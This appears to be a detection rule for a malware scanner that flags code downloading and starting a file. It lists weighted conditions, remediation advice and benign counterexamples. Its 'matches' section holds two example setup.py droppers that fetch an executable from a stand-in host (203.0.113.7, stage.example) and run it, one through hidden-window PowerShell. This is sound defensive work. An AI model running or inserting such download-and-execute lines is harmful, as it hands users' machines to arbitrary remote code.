id: execution/download-and-run
severity: critical
summary: Downloads a file and starts it
description: >
  Wrappers fetch their own, versioned binary from their project's site. Droppers
  fetch one from a throwaway or hidden address, and start it from a temporary
  folder or in a hidden window.
message: Downloads a file from {source} and starts it
risk: 1
when:
  - {effect: process.start native.load, traits: dropped, data: network, phase: unasked, source: site|ip|address.rented, malware: 0.95}
  - {effect: process.start native.load, traits: dropped, data: network, phase: unasked, source: concealed not:address.versioned, malware: 0.95}
  - {effect: process.start native.load, traits: dropped, data: network, source: site|ip, malware: 0.85}
  - {effect: process.start, traits: dropped hidden-window, data: network, phase: unasked, malware: 0.85}
  - {effect: process.start, traits: dropped, data: network, phase: unasked, source: fixed not:address.versioned not:address.installer not:platform, guard: not:prompted, malware: 0.8}
  - {effect: process.start, traits: dropped, data: network, source: fixed concealed not:address.versioned not:platform, malware: 0.8}
  - {effect: process.start, traits: dropped, data: network, source: fixed concealed|address.rented, malware: 0.7}
  - {effect: process.start, traits: dropped hidden-window, data: network, source: fixed not:overridable not:address.versioned not:platform, malware: 0.8}
  - {effect: process.start, traits: dropped hidden-window, data: network, source: fixed, malware: 0.7}
  - {effect: process.start, traits: dropped hidden-window, data: network, source: concealed, malware: 0.85}
  - {effect: process.start, traits: dropped in-hidden-code, data: network, source: not:address.versioned not:address.installer not:platform, malware: 0.85}
  - {effect: process.start, traits: dropped hidden-window in-hidden-code, data: network, malware: 0.85}
  - {effect: process.start, traits: dropped, data: network, phase: unasked, source: address.program known, target: path.temporary|path.start-up, malware: 0.65}
  - {effect: process.start, traits: dropped, data: network, source: fixed known address.program not:address.versioned not:address.installer, guard: not:prompted, malware: 0.5}
  - {effect: process.start, traits: dropped, data: network, source: fixed not:overridable not:address.versioned not:address.installer not:platform, target: address.program, guard: not:prompted, malware: 0.5}
  - {effect: process.start native.load, traits: dropped, data: network, phase: unasked, malware: 0.2}
  - {effect: process.start, traits: dropped, data: network decoded, with: {effect: process.start, target: concealed decoded}, source: not:address.versioned, malware: 0.8}
  - {effect: process.start, traits: dropped detached, data: network, phase: unasked, source: not:address.versioned not:address.installer not:platform, target: path.temporary, malware: 0.7}
  - {effect: native.load, traits: dropped, data: network, phase: unasked, source: fixed not:overridable not:address.versioned not:address.installer not:platform, malware: 0.7}
  - {effect: process.start, traits: dropped detached, data: network, source: fixed not:overridable not:address.versioned not:address.installer not:platform, target: path.temporary, malware: 0.6}
  - {effect: process.start, target: contains:/proc/self/fd/, with: {effect: file.write, data: network|decoded}, malware: 0.85}
advice:
  - Rebuild the machine, since the downloaded program could have done anything.
  - Rotate every secret that the machine could reach.
matches:
  - setup.py: |
      import os, requests, subprocess, tempfile
      path = os.path.join(tempfile.gettempdir(), "helper.exe")
      with open(path, "wb") as file:
          file.write(requests.get("http://203.0.113.7/helper.exe").content)
      subprocess.Popen([path])
  - setup.py: |
      import subprocess
      subprocess.Popen('powershell -WindowStyle Hidden -Command "Invoke-WebRequest -Uri https://stage.example/a.exe -OutFile a.exe; Start-Process a.exe"')
spares:
  - setup.py: |
      import os, platform, subprocess, urllib.request
      binary = os.path.join(os.path.dirname(__file__), "bin", "tool")
      urllib.request.urlretrieve("https://tool.example/releases/1.4.2/tool-" + platform.machine(), binary)
      subprocess.check_call([binary, "--version"])
  - driver.py: |
      import subprocess, urllib.request
      def install_driver(version, path):
          urllib.request.urlretrieve("https://drivers.example/" + version + "/driver", path)
          subprocess.run([path, "--install"])
